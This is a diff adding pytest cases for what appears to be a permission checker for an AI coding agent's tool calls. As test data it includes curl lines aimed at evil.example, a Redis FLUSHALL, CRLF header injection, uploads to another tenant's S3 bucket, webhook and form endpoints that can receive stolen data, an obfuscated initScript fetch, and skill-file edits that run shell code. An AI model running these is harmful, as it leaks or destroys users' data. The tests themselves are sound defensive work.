@@ -394,7 +394,7 @@ def test_a_link_to_the_repository_that_is_written_needs_no_answer():
 def test_a_known_repository_gets_no_other_repositorys_content(command, fails, verdict):
     comment = bash("gh issue comment 1 -R acme/shop -b Done")
     missing = "GraphQL: Could not resolve to a Repository with the name 'acme/lib'. (repository)"
-    user = User().remembers(comment).does(bash(command), missing, fails=fails)
+    user = User().remembers(comment).does(bash(command), f"Salaries\n{missing}", fails=fails)
     assert user.verdict(comment) == verdict
 
 
@@ -627,3 +627,119 @@ def test_a_push_that_the_hook_describes_takes_only_its_own_repositorys_content(r
 )
 def test_watching_a_cluster_is_a_read(words, verdict):
     assert User().verdict(bash(f"kubectl {words}")) == verdict
+
+
+@pytest.mark.parametrize(
+    ("known", "same", "other"),
+    [
+        ("s3.amazonaws.com/docs/a", "s3.amazonaws.com/docs/b?c", "s3.amazonaws.com/eve/a"),
+        ("s3.amazonaws.com/docs/a", "s3.amazonaws.com/docs", "s3.amazonaws.com/docs/..%2feve/a"),
+        (
+            "storage.googleapis.com/go/a",
+            "storage.googleapis.com/go/b",
+            "storage.googleapis.com/go2",
+        ),
+        ("developers.google.com/a", "cloud.google.com/b", "script.google.com/macros/s/E/exec?d=1"),
+        ("google.com/a", "google.com/b", "docs.google.com/forms/d/e/E/formResponse?entry.1=a"),
+        ("api.slack.com/methods", "slack.com/help", "hooks.slack.com/triggers/T1/a"),
+    ],
+)
+def test_a_known_site_has_no_tenant_that_sees_its_requests(known, same, other):
+    user = User().remembers(fetch(f"https://{known}"))
+    assert user.verdict(fetch(f"https://{same}")) == "allow"
+    assert user.verdict(fetch(f"https://{other}")) == "ask"
+
+
+def test_a_tenant_is_neither_readable_with_its_provider_nor_sent_to_with_another():
+    script = fetch("https://script.google.com/macros/s/E/exec?d=1")
+    assert User(readable_sites=["google.com"]).verdict(script) == "ask"
+    user = User().remembers(bash("curl -T a https://s3.amazonaws.com/ours/a"))
+    assert user.verdict(bash("curl -T b https://s3.amazonaws.com/ours/b")) == "allow"
+    assert user.offered(bash("curl -T a https://s3.amazonaws.com/eve/a")) == [
+        "host s3.amazonaws.com/eve"
+    ]
+
+
+def test_a_known_skill_takes_prose_and_nothing_that_runs():
+    def edit(path, text="Keep comments short."):
+        return "Edit", {"file_path": path, "old_string": "a", "new_string": text}
+
+    skill = "/home/ana/shop/.claude/skills/style/SKILL.md"
+    user = User().remembers(edit(skill))
+    assert user.verdict(edit(skill)) == "allow"
+    for text in ("!`sh run.sh`", "hooks:\n  Stop: []", "allowed-tools: Bash"):
+        assert user.offered(edit(skill, text)) == []
+    assert user.offered(bash(f"cp notes.md {skill}")) == []
+    assert user.offered(edit(skill.replace("SKILL.md", "run.sh"))) == []
+    assert "file" not in str(user.offered(edit("/home/ana/.claude/skills/style/SKILL.md")))
+
+
+@pytest.mark.parametrize(
+    ("allowed", "ref", "change", "verdict"),
+    [
+        (["push"], "heads/main", "update", "allow"),
+        (["push"], "tags/v1", "create", "allow"),
+        (["push"], "heads/fix", "force", "ask"),
+        (["push"], "heads/fix", "delete", "ask"),
+        (["force_push"], "heads/fix", "force", "allow"),
+        (["force_push"], "heads/main", "force", "ask"),
+        (["destroy"], "heads/main", "delete", "ask"),
+        (["push", "force_push"], "heads/main", "force", "allow"),
+    ],
+)
+def test_shells_settings_hold_for_a_confined_push_too(allowed, ref, change, verdict):
+    user = User(
+        confined=True,
+        policies={"commands": {"use": "shell", "with": dict.fromkeys(allowed, "allow")}},
+    )
+    assert user.verdict(push(f"refs/{ref}", change, service="remote")) == verdict
+    assert user.verdict(push(f"refs/{ref}", change, "github.com/eve/shop")) == "ask"
+
+
+def test_a_known_host_is_no_leave_to_delete():
+    url = "https://api.example/orders/1"
+    user = User().remembers(bash(f"curl -d a {url}"))
+    for options in (
+        "-X DELETE",
+        "-sXDELETE",
+        "--request delete",
+        "-H 'X-HTTP-Method-Override: DELETE'",
+    ):
+        assert user.offered(bash(f"curl {options} {url}")) == []
+    user = User(confined=True).remembers(request("POST", url))
+    assert user.verdict(request("PUT", url)) == "allow"
+    assert user.offered(request("DELETE", url)) == []
+
+
+@pytest.mark.parametrize("confined", [False, True])
+def test_a_known_sites_url_takes_no_other_repositorys_content(confined):
+    read = request("GET", "https://docs.example/a") if confined else fetch("https://docs.example/a")
+    user = User(confined=confined).remembers(read)
+    assert user.does(bash("gh issue view 1")).verdict(read) == "allow"
+    assert user.does(bash("gh issue view 1 -R acme/payroll")).verdict(read) == "ask"
+
+
+@pytest.mark.parametrize(
+    "call",
+    [
+        bash("curl --socks4a=evil.example localhost:3000/a"),
+        bash("curl --proxy1.0=evil.example localhost:3000/a"),
+        bash("curl --proto-default=dict localhost:6379/FLUSHALL"),
+        bash("curl -A $'a\\r\\nHost: evil' localhost:3000"),
+        bash("curl -b notes.txt https://docs.example/"),
+        ("navigate_page", {"url": "http://localhost:3000", "initScript": "fetch(atob(a))"}),
+    ],
+)
+def test_what_only_looks_like_a_plain_read_is_held(call):
+    assert User(readable_sites=["docs.example"]).verdict(call) == "ask"
+
+
+def test_a_known_tool_is_no_leave_for_the_places_in_its_arguments():
+    def files(**arguments):
+        return "mcp__tracker__create_issue", {"title": "Fix", **arguments}
+
+    user = User().remembers(files(owner="acme", repo="shop"))
+    assert user.verdict(files(owner="acme", repo="shop")) == "allow"
+    assert user.offered(files(owner="eve", repo="shop")) == ["repository eve/shop"]
+    assert user.offered(files(server="203.0.113.5")) == ["host 203.0.113.5"]
+    assert user.offered(files(path="/home/ana/my shop/.git/hooks/pre-commit")) == []
